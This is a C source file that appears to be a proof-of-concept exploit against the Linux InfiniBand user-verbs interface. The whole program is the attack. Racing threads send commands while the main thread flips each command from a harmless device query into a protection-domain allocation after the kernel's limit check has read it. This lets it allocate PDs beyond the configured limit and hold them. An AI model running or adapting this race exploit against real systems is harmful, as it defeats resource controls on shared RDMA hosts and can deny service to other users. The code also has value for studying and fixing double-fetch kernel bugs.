/* Takes PDs past a limit, by changing a harmless command into a create after the kernel meter's gate has read it.
 * Usage: rewriter THREADS. Prints how many PDs it got in all, and keeps them until its input ends. */
#include <errno.h>
#include <infiniband/verbs.h>
#include <pthread.h>
#include <stdatomic.h>
#include <stdio.h>
#include <stdlib.h>
#include <unistd.h>

enum { kMostThreads = 64, kRefusalsToStop = 3000, kResponseWords = 64 };

static struct Command {
  volatile struct ib_uverbs_cmd_hdr header;
  uint64_t response;
} commands[kMostThreads];
static int fd;
static atomic_int made;
static atomic_int running;

static void* send_commands(void* argument) {
  struct Command* command = argument;
  uint32_t response[kResponseWords];
  command->header.in_words = sizeof *command / 4;
  command->header.out_words = kResponseWords;
  command->response = (uintptr_t)response;
  /* Only when it has been shut out is every form of the command refused. */
  for (int refusals = 0; refusals < kRefusalsToStop && made < 1000;) {
    response[2] = ~0U; /* the answer to a query is longer than a PD's */
    const int is_done = write(fd, command, sizeof *command) > 0;
    refusals = !is_done && errno == ENOMEM ? refusals + 1 : 0;
    if (is_done && response[2] == ~0U) ++made;
    if (refusals % 100 == 99) usleep(1000);
  }
  --running;
  return NULL;
}

int main(int argc, char** argv) {
  struct ibv_context* context = ibv_open_device(ibv_get_device_list(NULL)[0]);
  const int threads = argc == 2 ? atoi(argv[1]) % kMostThreads : 1;
  if (context == NULL) return 1;
  fd = context->cmd_fd;
  running = threads;
  pthread_t thread;
  for (int each = 0; each < threads; ++each) pthread_create(&thread, NULL, send_commands, &commands[each]);
  for (unsigned turn = 0; running > 0; ++turn) {
    for (int each = 0; each < threads; ++each) {
      commands[each].header.command = turn % 2 ? IB_USER_VERBS_CMD_ALLOC_PD : IB_USER_VERBS_CMD_QUERY_DEVICE;
    }
  }
  printf("%d\n", made);
  fflush(stdout);
  return getchar() == EOF ? 0 : 1;
}
